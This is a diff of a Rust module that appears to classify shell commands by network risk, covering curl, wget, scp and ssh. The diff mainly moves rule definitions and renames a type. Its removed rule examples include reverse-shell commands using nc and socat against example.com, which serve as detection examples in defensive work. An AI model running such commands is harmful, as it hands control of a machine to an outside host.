@@ -3,15 +3,14 @@
 use bstr::{BStr, BString, ByteSlice};
 
 use super::databases::DB_DESTROY;
-use super::general::{QUERY, READ};
-use super::secrets::SEND;
+use super::general::{CONNECT, QUERY, READ, READ_KEY, REMOTE_SHELL, SEND};
 use super::shells;
 use crate::rules::Action::*;
 use crate::rules::Reach::*;
 use crate::rules::define::rules;
 use crate::rules::options::{Options, Syntax};
 use crate::rules::paths::table::REMOVE_AWAY;
-use crate::rules::paths::{Change, Depth, Secrecy};
+use crate::rules::paths::{Depth, Secrecy, WriteKind};
 use crate::rules::reader::Call;
 use crate::rules::table::{Program, always, code};
 use crate::rules::text::{Text, joined, listed};
@@ -19,9 +18,6 @@ use crate::rules::text::{Text, joined, listed};
 rules! {
     LOCAL_REQUEST = dev("network.local", "Sends data to a server on this machine.")
         .examples(&["curl -X POST localhost:3000/api -d '{}'"]);
-    CONNECT = system("network.send", Shared, "Sends data to another host, which may change something there.")
-        .does(Network)
-        .examples(&["curl -X POST https://example.com/api -d '{}'", "scp README.md host:", "nc example.com 80"]);
     LOG_IN = system("network.log-in", Shared, "Runs commands on another host.")
         .does(Network).does(HighRiskTool)
         .examples(&["ssh db1 uptime"]);
@@ -31,9 +27,6 @@ rules! {
     EXPOSE = system("network.expose", Shared, "Opens this machine to others, or probes theirs.")
         .does(Network).does(HighRiskTool)
         .examples(&["ngrok http 3000", "nmap example.com"]);
-    REMOTE_SHELL = dangerous("network.remote-shell", Shared, "Hands a shell on this machine to another host.")
-        .does(Network).does(HighRiskTool)
-        .examples(&["nc -e /bin/sh example.com 4444", "socat tcp:example.com:1 exec:sh"]);
 }
 
 pub static PROGRAMS: &[Program] = &[
@@ -122,13 +115,13 @@ fn request(call: &mut Call, urls: &[&BStr], method: Option<&BStr>, data: &[&BStr
 }
 
 fn save(call: &mut Call, file: &[u8]) {
-    if let Some(path) = (file != b"-").then(|| call.write(file, Change::Replace)).flatten() {
+    if let Some(path) = (file != b"-").then(|| call.write(file, WriteKind::Replace)).flatten() {
         call.made_file(path);
     }
 }
 
 /// Saves each download under the last part of its address.
-fn save_by_name(call: &mut Call, urls: &[&BStr], change: Change) {
+fn save_by_name(call: &mut Call, urls: &[&BStr], change: WriteKind) {
     for url in urls {
         let name = Some(url.split_str("?").next().unwrap_or_default().base_name())
             .filter(|name| !name.is_empty() && name.is_known());
@@ -159,7 +152,7 @@ fn curl(call: &mut Call) {
     call.in_folder(options.value("--output-dir"), |call| {
         options.values("-o --output -D --dump-header -c --cookie-jar").iter().for_each(|file| save(call, file));
         if options.has("-O --remote-name --remote-name-all") {
-            save_by_name(call, &urls, Change::Replace);
+            save_by_name(call, &urls, WriteKind::Replace);
         }
     });
 }
@@ -175,7 +168,7 @@ fn wget(call: &mut Call) {
         None if options.has("--spider") => {}
         // wget picks another name rather than replace a file.
         None => call.in_folder(options.value("-P --directory-prefix"), |call| {
-            save_by_name(call, &options.operands, Change::Touch)
+            save_by_name(call, &options.operands, WriteKind::Touch)
         }),
     }
 }
@@ -254,16 +247,16 @@ fn transfer(call: &mut Call) {
         return;
     }
     call.read_all(&local);
-    let is_folder = target.ends_with(b"/") || sources.len() > 1 || super::files::is_folder(call, target);
+    let is_folder = target.ends_with(b"/") || sources.len() > 1 || call.reader.is_folder(target);
     for source in sources {
         let path = remote_path(source).unwrap_or(source);
         if is_remote(source) && call.secrecy(path) == Secrecy::Key {
-            call.note(&super::secrets::READ_KEY, source);
+            call.note(&READ_KEY, source);
         }
         let place: BString =
             if is_folder { [target.as_bytes(), b"/", path.base_name()].concat().into() } else { (*target).into() };
         let keeps = options.has("--ignore-existing --backup") || (call.name == "rsync" && options.has("-b"));
-        call.write(&place, if keeps { Change::Touch } else { Change::Replace });
+        call.write(&place, if keeps { WriteKind::Touch } else { WriteKind::Replace });
         if deletes {
             call.delete(&place, Depth::Tree);
         } else if !is_remote(source) {
